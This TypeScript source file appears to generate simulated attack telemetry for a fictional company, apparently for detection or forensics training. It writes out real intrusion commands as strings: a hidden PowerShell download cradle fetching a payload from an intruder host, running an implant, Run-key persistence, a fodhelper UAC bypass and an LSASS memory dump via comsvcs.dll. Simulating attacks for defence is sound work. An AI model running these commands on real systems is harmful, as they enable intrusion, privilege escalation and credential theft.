import { days } from '../clock';
import { homeOf } from '../company/accounts';
import type { Company } from '../company/company';
import type { Process, Session } from '../company/machine';
import { anonymousProgram, programs } from '../company/programs';
import { quarantine } from '../events/defender';
import { exit, launch, run } from '../events/processes';
import { runScriptBlock } from '../events/scripts';
import { connect, createFile, openProcess, setValue, visit } from '../events/sysmon';
import type { Desk } from '../routine/desks';
import { implantName, intruder } from './intruder';

const folder = 'C:\\Users\\Public\\Libraries';
const implantProgram = anonymousProgram(`${folder}\\${implantName}`);

/** Tuesday afternoon: a macro in a false invoice installs an implant, which is returned. */
export function openInvoice({ clock }: Company, { outlook }: Desk) {
  const { account } = outlook.session;
  const cache = `${homeOf(account)}\\AppData\\Local\\Microsoft\\Windows\\INetCache\\Content.Outlook`;
  const invoice = `${cache}\\K7Q2M9XD\\Overdue invoice 20871.docm`;
  const site = `https://${intruder.delivery.dnsName}`;
  const loader = `IEX (New-Object Net.WebClient).DownloadString('${site}/view/20871')`;
  const encoded = Buffer.from(loader, 'utf16le').toString('base64');

  clock.set(days.tuesday, '14:07');
  createFile(outlook, invoice);
  const word = launch(outlook, programs.word, `/n "${invoice}"`);
  clock.wait(19);
  const shell = launch(word, programs.powershell, `-nop -w hidden -enc ${encoded}`);
  clock.wait(1);
  runScriptBlock(shell, loader);
  visit(shell, intruder.delivery);
  clock.wait(2);
  runScriptBlock(
    shell,
    `$file = '${implantProgram.image}'\nInvoke-WebRequest '${site}/assets/logo.png' -OutFile $file\nStart-Process $file`,
  );
  connect(shell, intruder.delivery);
  createFile(shell, implantProgram.image);
  clock.wait(2);
  const implant = launch(shell, implantProgram);
  exit(shell);
  const runKey = `HKU\\${account.sid}\\Software\\Microsoft\\Windows\\CurrentVersion\\Run`;
  setValue(implant, `${runKey}\\OneSync`, implantProgram.image);
  visit(implant, intruder.control);
  clock.wait(50);
  exit(word);
  return implant;
}

export function lookAround({ clock, fileServer }: Company, implant: Process) {
  clock.set(days.tuesday, '14:31');
  run(implant, programs.cmd, '', (shell) => {
    for (const [program, args] of [
      [programs.whoami, ''],
      [programs.ipconfig, '/all'],
      [programs.nltest, '/dclist:corp'],
      [programs.net, 'group "Domain Admins" /domain'],
      [programs.net, 'user svc-backup /domain'],
      [programs.net, `view \\\\${fileServer.name}`],
    ] as const) {
      clock.wait(25);
      run(shell, program, args);
    }
  });
}

export function dumpCredentials({ clock }: Company, implant: Process, elevated: Session) {
  const { machine, session } = implant;
  const { lsass } = machine;
  const dump = `${folder}\\cache.bin`;

  clock.set(days.tuesday, '14:52');
  const handler = `HKU\\${session.account.sid}_Classes\\ms-settings\\Shell\\Open\\command`;
  setValue(implant, `${handler}\\(Default)`, `${implantProgram.image} /once`);
  setValue(implant, `${handler}\\DelegateExecute`, '(Empty)');
  const helper = launch(implant, programs.fodhelper, '', elevated);
  run(helper, implantProgram, '/once', (copy) => {
    exit(helper);
    clock.wait(40);
    const args = `C:\\Windows\\System32\\comsvcs.dll, MiniDump ${lsass.pid} ${dump} full`;
    run(copy, programs.rundll32, args, (dumper) => {
      openProcess(dumper, lsass, '0x1fffff', 'comsvcs.dll+2431f');
      createFile(dumper, dump);
    });
  });
}

/** The implant asks for orders all night, until Defender learns to recognise it. */
export function callHomeUntilCaught({ clock }: Company, implant: Process) {
  clock.set(days.wednesday, '08:34');
  const caught = clock.now;
  quarantine(implant, 'Backdoor:Win64/Example.A');
  exit(implant);
  for (clock.set(days.tuesday, '14:22'); clock.now < caught; clock.wait(900)) {
    visit(implant, intruder.control);
  }
}
